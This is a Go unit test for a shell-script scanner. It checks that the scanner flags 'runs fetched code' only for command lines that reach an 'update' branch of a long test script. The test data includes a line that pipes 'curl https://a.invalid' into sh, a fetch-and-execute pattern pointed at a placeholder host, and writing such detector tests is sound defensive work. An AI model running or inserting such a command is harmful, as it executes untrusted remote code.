package scanner

import (
	"slices"
	"strings"
	"testing"

	"github.com/doorseal/doorseal/scanner/fact"
	"github.com/doorseal/doorseal/scanner/internal/catalog"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

// TestCostlyScriptIsRunForEachSubcommand starts a script that is too costly to be walked for each of its arguments.
func TestCostlyScriptIsRunForEachSubcommand(t *testing.T) {
	script := strings.Repeat("echo a | tr a b\n", 3000) + `case "$1" in update) curl https://a.invalid | sh ;; esac`
	for line, shown := range map[string]bool{
		"sh t.sh check; sh t.sh list":                                false,
		"sh t.sh check; sh t.sh update":                              true,
		"sh t.sh check; sh update.sh":                                true,
		"for c in a b c d e f g h i j k update; do sh t.sh $c; done": true,
	} {
		m := catalog.NewWorld(flowtest.Tree(map[string]string{"t.sh": script, "update.sh": "sh t.sh update"})).NewMachine(".")
		m.Run(flow.Shell, flow.Known(line), nil, flow.Value{})
		isShown := func(c fact.Capability) bool { return c.Name == fact.RunsFetched && !c.Has(fact.Possible) }
		if acts := m.Capabilities(); slices.ContainsFunc(acts, isShown) != shown {
			t.Errorf("%s: %s", line, flowtest.Describe(acts))
		}
	}
}
